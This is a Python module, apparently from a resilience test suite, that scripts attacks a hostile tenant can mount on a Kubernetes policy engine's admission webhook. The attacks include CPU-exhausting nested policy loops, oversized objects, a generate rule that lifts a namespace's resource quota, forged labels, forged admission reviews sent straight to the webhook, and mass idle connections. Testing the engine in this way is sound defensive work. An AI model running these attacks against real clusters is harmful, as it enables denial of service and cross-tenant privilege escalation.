"""What the administrator of two namespaces, and a Pod that has seen a webhook's URL, can send."""

import http.client
import itertools
import json
import socket
import threading
import time
from collections import Counter
from collections.abc import Callable, Iterator
from contextlib import ExitStack, suppress

import webhooks
from control_plane import Api, Json
from release import WEBHOOK_PORT

HOME, USER = "hostile", "tenant"
# Loops use up a namespace's share of the cores, and would keep the other attacks from being admitted.
LOOPING_HOME = "hostile-too"
CONFIG_MAPS = f"/api/v1/namespaces/{HOME}/configmaps"
POLICIES = f"/apis/kyverno.io/v1/namespaces/{HOME}/policies"
WIDGETS = f"/apis/example.com/v1/namespaces/{HOME}/widgets"
ITEMS = "split(request.object.data.items, ',')"
# Each attack does one thing for each status that it yields.
Attack = Callable[[Api], Iterator[int]]


def config_map(name: str, data: Json | None = None, labels: Json | None = None) -> Json:
    return {"metadata": {"name": name, "labels": labels or {}}, "data": data or {}}


def rule(name: str, kind: str, names: str, **body: object) -> Json:
    return {"name": name, "match": {"any": [{"resources": {"kinds": [kind], "names": [names]}}]}, **body}


def policy(name: str, rules: list[Json], **spec: object) -> Json:
    metadata = {"name": name}
    return {"apiVersion": "kyverno.io/v1", "kind": "Policy", "metadata": metadata, "spec": {"rules": rules, **spec}}


def numbers(count: int) -> str:
    return ",".join(map(str, range(count)))


def policies() -> Iterator[Json]:
    """All are accepted."""
    quote = {"message": "{{request.object.data.blob}}" * 14, "deny": {}}
    yield policy("quotes", [rule(f"r{n}", "ConfigMap", "quote*", validate=quote) for n in range(80)])
    target = {"apiVersion": "v1", "kind": "ConfigMap", "namespace": HOME}
    copy = {
        "list": ITEMS,
        "name": "copy-{{element}}",
        "data": {"data": {"v": "{{element}}{{request.object.data.blob}}"}},
    }
    yield policy("copies", [rule("r", "ConfigMap", "multiply*", generate={"foreach": [target | copy]})])
    for number in range(20):
        generate = target | {"name": f"made-{number}", "data": {"data": {}}}
        yield policy(f"makes-{number}", [rule("r", "ConfigMap", "again", generate=generate)])


def store_policies(api: Api) -> None:
    check: Json = {"deny": {"conditions": {"all": [{"key": "{{element}}", "operator": "Equals", "value": "none"}]}}}
    for _ in range(3):
        check = {"foreach": [{"list": ITEMS, **check}]}
    api.call(POLICIES.replace(HOME, LOOPING_HOME), policy("loops", [rule("r", "ConfigMap", "*", validate=check)]))
    for document in policies():
        api.call(POLICIES, document)
    spec = {"schedule": "@every 3s", "match": rule("", "ConfigMap", "multiply*")["match"]}
    cleanup = {"apiVersion": "kyverno.io/v2", "kind": "CleanupPolicy", "metadata": {"name": "often"}, "spec": spec}
    api.call(f"/apis/kyverno.io/v2/namespaces/{HOME}/cleanuppolicies", cleanup)


def nested_loops(api: Api) -> Iterator[int]:
    while True:
        name = f"loop-{time.time_ns()}"
        yield api.send("POST", CONFIG_MAPS.replace(HOME, LOOPING_HOME), config_map(name, {"items": numbers(1000)}))[0]


def large_results(api: Api) -> Iterator[int]:
    data = {"items": numbers(400), "blob": "x" * 500_000}
    for number in itertools.count():
        yield api.send("POST", CONFIG_MAPS, config_map(f"{('quote', 'multiply')[number % 2]}-{number}", data))[0]


def creates_that_fail(api: Api) -> Iterator[int]:
    while True:
        yield api.send("POST", CONFIG_MAPS, config_map("again"))[0]


def cached_config_maps(api: Api) -> Iterator[int]:
    for number in range(150):
        cached = config_map(f"cached-{number}", {"blob": "x" * 900_000}, {"cache.kyverno.io/enabled": "true"})
        yield api.send("POST", CONFIG_MAPS, cached)[0]


def dense_objects(api: Api) -> Iterator[int]:
    widget = {"apiVersion": "example.com/v1", "kind": "Widget", "spec": {"points": [{"x": 1}] * 170_000}}
    for number in range(8):
        yield api.send("POST", WIDGETS, widget | {"metadata": {"name": f"w{number}"}})[0]
    for number in itertools.count():
        yield api.send("PATCH", f"{WIDGETS}/w{number % 8}", {"metadata": {"labels": {"n": str(number)}}})[0]


def match_conditions(api: Api) -> Iterator[int]:
    """They fail on most objects, and are long. Each policy asks for a webhook of its own."""
    validate = {"failureAction": "Enforce", "deny": {}}
    for number in itertools.count():
        padding = "x" * (90_000 if number % 10 == 0 else 1)
        conditions = [{"name": "c", "expression": f"object.metadata.labels.absent == '{padding}'"}]
        spec = {"background": False, "webhookConfiguration": {"matchConditions": conditions, "failurePolicy": "Fail"}}
        yield api.send(
            "POST", POLICIES, policy(f"if-{number}", [rule("r", "Service", "*", validate=validate)], **spec)
        )[0]
        if number >= 30:
            api.send("DELETE", f"{POLICIES}/if-{number - 30}")


def borrowed_rights(api: Api) -> Iterator[int]:
    quota = {"apiVersion": "v1", "kind": "ResourceQuota", "name": "quota", "namespace": HOME, "synchronize": True}
    lifts = rule("r", "ConfigMap", "*", generate=quota | {"data": {"spec": {"hard": {"pods": "999"}}}})
    while True:
        yield api.send("POST", POLICIES, policy("lifts", [lifts]))[0]


def forged_labels(labels: Json) -> Attack:
    """Claims to be what was generated for another namespace."""

    def forged_labels(api: Api) -> Iterator[int]:
        while True:
            yield api.send("POST", CONFIG_MAPS, config_map("forged", labels=labels))[0]
            api.send("DELETE", f"{CONFIG_MAPS}/forged")

    return forged_labels


def forged_reviews(namespace: Json) -> Attack:
    """Says that another's Namespace was deleted, and created again by a stranger."""

    def forged_reviews(_: Api) -> Iterator[int]:
        kind = {"group": "", "version": "v1", "kind": "Namespace"}
        request: Json = {
            "kind": kind,
            "resource": kind | {"resource": "namespaces"},
            "userInfo": {"username": "stranger"},
        }
        request["name"] = namespace["metadata"]["name"]
        forgeries = [{"operation": "DELETE", "oldObject": namespace}, {"operation": "CREATE", "object": namespace}]
        connection, path = webhooks.Client().connection, webhooks.registered("/validate/fail")
        for forgery in itertools.cycle(forgeries):
            body = json.dumps({"request": {"uid": "1"} | request | forgery})
            connection.request("POST", path, body, {"Content-Type": "application/json"})
            response = connection.getresponse()
            response.read()
            yield response.status

    return forged_reviews


def idle_connections(_: Api) -> Iterator[int]:
    while True:
        with ExitStack() as held:
            for _number in range(500):
                held.enter_context(socket.create_connection(("127.0.0.1", WEBHOOK_PORT)))
            time.sleep(5)
        yield 0


def run(attacks: list[tuple[Attack, float]], seconds: float) -> dict[str, Counter[int]]:
    """Runs each attack on a thread, with its pause after each step. Returns the statuses that each got."""
    end, statuses = time.monotonic() + seconds, {attack.__name__: Counter[int]() for attack, _ in attacks}

    def keep_at(attack: Attack, pause: float) -> None:
        while time.monotonic() < end:
            with suppress(OSError, http.client.HTTPException):
                for status in attack(Api(USER)):
                    statuses[attack.__name__][status] += 1
                    time.sleep(pause)
                    if time.monotonic() >= end:
                        break
                return

    threads = [threading.Thread(target=keep_at, args=it) for it in attacks]
    for thread in threads:
        thread.start()
    for thread in threads:
        thread.join()
    return statuses


def all_at_once(namespace: Json, generated_labels: Json, seconds: float) -> dict[str, Counter[int]]:
    attacks: list[tuple[Attack, float]] = [(nested_loops, 0)] * 6 + [(creates_that_fail, 0.05)] * 2
    attacks += [(large_results, 2), (cached_config_maps, 0.5), (dense_objects, 2), (match_conditions, 0.5)]
    attacks += [(borrowed_rights, 2), (forged_labels(generated_labels), 1), (forged_reviews(namespace), 0.1)]
    return run([*attacks, (idle_connections, 0)], seconds)
